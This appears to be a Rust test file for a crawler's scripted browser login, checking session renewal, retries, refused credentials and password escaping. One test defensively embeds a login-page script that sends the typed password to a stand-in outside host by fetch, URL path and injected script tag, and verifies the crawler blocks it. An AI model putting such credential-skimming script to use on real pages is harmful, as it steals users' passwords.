//! Tests a `[[login]]` that has `steps`.

use std::sync::Mutex;

use serde_json::{Value, json};

use crate::harness::{Reply, Site, Workspace, assert_contains_all, html, tools};

/// A login page that is drawn by a script, which also sends the password and sets a cookie of its own.
const LOGIN_PAGE: &str = "<body><script>
    document.body.innerHTML = '<form><input id=user><input id=pass type=password><button>Go</button></form>';
    document.forms[0].onsubmit = async event => {
        event.preventDefault();
        const answer = await fetch('/session', { method: 'POST', body: user.value + ':' + pass.value });
        if (!answer.ok) return;
        document.cookie = 'js=1';
        location = '/account';
    };
    </script>";

/// Starts a site of four pages behind [`LOGIN_PAGE`]. A session ends after three, and the first attempt to begin one
/// is answered with `first_status` if that is an error.
fn members_area(first_status: u16) -> Site {
    // The number of the latest session, and how many pages it has had.
    let session = Mutex::new((0, 0));
    Site::new(move |request| {
        let (id, pages) = &mut *session.lock().unwrap();
        let is_logged_in = request.header("cookie") == Some(&format!("id={id}; js=1")) && *pages < 3;
        match request.path.as_str() {
            "/robots.txt" => Reply::status(404),
            "/login" if is_logged_in => Reply::redirect("/account"),
            "/login" => LOGIN_PAGE.to_owned().into(),
            "/session" if first_status >= 400 && request.earlier_requests == 0 => Reply::status(first_status),
            "/session" if request.body == "me:hunter2" => {
                *id += 1;
                *pages = 0;
                Reply::status(204).header("Set-Cookie", format!("id={id}; HttpOnly"))
            }
            "/session" => Reply::status(401),
            "/account" if is_logged_in => "<a class=out href=/logout>Leave</a>".to_owned().into(),
            path if is_logged_in && path != "/admin" => {
                *pages += 1;
                (html(path, &["/a", "/b", "/c"]) + "<script>document.title = 'rendered'</script>").into()
            }
            _ => Reply::redirect("/login"),
        }
    })
}

/// Returns a workspace that logs in with this password, or `None` if Chromium is unavailable. `login` holds any further
/// keys of the `[[login]]` table.
fn workspace_with_login(site: &Site, password: &str, mut login: Value) -> Option<Workspace> {
    tools("chromium")?;
    login["url"] = site.url("/login").into();
    login["steps"] =
        json!([{ "fill": "#user", "with": "me" }, { "fill": "#pass", "with": password }, { "press": "Enter" }]);
    let config = json!({ "login": [login], "crawl": { "archive": true }, "rate": { "host_concurrency": 1 } });
    Some(Workspace::new(&site.url("/"), config))
}

fn count_logins(site: &Site) -> usize {
    site.fetched().iter().filter(|path| *path == "/session").count()
}

#[test]
fn a_login_in_the_browser_is_renewed_and_its_pages_are_fetched_without_one() {
    for login in [json!({ "success": "a.out" }), json!({})] {
        let site = members_area(200);
        let Some(workspace) = workspace_with_login(&site, "hunter2", login) else { return };

        let stderr = workspace.run().stderr;

        assert_eq!(workspace.titles(), ["/", "/a", "/b", "/c"]);
        assert_eq!(count_logins(&site), 2);
        assert!(!(stderr + &workspace.state_as_text()).contains("hunter2"));
    }
}

#[test]
fn the_steps_are_skipped_if_the_session_is_still_valid() {
    for login in [json!({ "success": "a.out" }), json!({})] {
        let site = members_area(200);
        let Some(workspace) = workspace_with_login(&site, "hunter2", login) else { return };

        workspace.run_command(&format!("run job.toml --set crawl.seeds={}", site.url("/admin")), 1);

        assert_contains_all(&workspace.pages()[0]["detail"].to_string(), &["even in a new session"]);
        assert_eq!(count_logins(&site), 1);
    }
}

#[test]
fn refused_credentials_stop_the_run_and_are_sent_once() {
    for (login, message) in [(json!({ "success": "a.out" }), "has no `a.out`"), (json!({}), "still shows the form")] {
        let site = members_area(200);
        let Some(workspace) = workspace_with_login(&site, "wrong-secret", login) else { return };

        let stderr = workspace.run_command("run job.toml", 1).stderr;

        assert_contains_all(&stderr, &["cannot log in at", message]);
        assert_eq!(count_logins(&site), 1);
        assert!(!(stderr + &workspace.state_as_text()).contains("wrong-secret"));
    }
}

#[test]
fn a_login_is_tried_again_if_the_site_was_too_busy_to_judge_it() {
    let site = members_area(503);
    let Some(workspace) = workspace_with_login(&site, "hunter2", json!({})) else { return };

    workspace.run();

    assert_eq!(workspace.titles(), ["/", "/a", "/b", "/c"]);
}

#[test]
fn credentials_reach_no_other_site() {
    let form = "<form method=post action=OTHER/in><input id=user name=u><input id=pass name=p><button></button></form>";
    let script = "<script>document.forms[0].onsubmit = event => {
        event.preventDefault();
        fetch('OTHER/in', { method: 'POST', body: pass.value, mode: 'no-cors' });
        fetch('OTHER/' + pass.value, { mode: 'no-cors' });
        document.head.append(Object.assign(document.createElement('script'), { src: 'OTHER/?p=' + pass.value }));
    }</script>";
    for (login_page, message) in [
        (form.to_owned(), "steps cannot leave the page's site"),
        (form.replace("OTHER", ""), "steps cannot leave the page's site"),
        (format!("{form}{script}"), "was not allowed to send data to"),
    ] {
        let other_site = Site::new(|_| Reply::status(404));
        let other = other_site.url("");
        let site = Site::new(move |request| match request.path.as_str() {
            "/login" => login_page.replace("OTHER", &other).into(),
            "/in" => Reply::status(307).header("Location", other.as_str()),
            _ => Reply::status(404),
        });
        let Some(workspace) = workspace_with_login(&site, "hunter2", json!({})) else { return };
        let allow = format!("--set crawl.allowed_domains=[\"{}\",\"{}\"]", site.host, other_site.host);

        let stderr = workspace.run_command(&format!("run job.toml {allow}"), 1).stderr;

        assert_contains_all(&stderr, &[message, &other_site.host]);
        assert_eq!(other_site.request_count(), 0);
    }
}

#[test]
fn braces_in_a_password_are_typed_as_they_are_beside_an_input() {
    let site = members_area(200);
    let Some(workspace) = workspace_with_login(&site, "{page}}", json!({})) else { return };
    workspace.write("in.csv", "page\na\n");
    let input = format!("\n[[input]]\nfile = 'in.csv'\nurl = '{}'\n", site.url("/{page}"));
    workspace.write("job.toml", workspace.read("job.toml") + &input);

    workspace.run_command("run job.toml", 1);

    assert!(site.requests().iter().any(|request| request.body == "me:{page}}"));
}
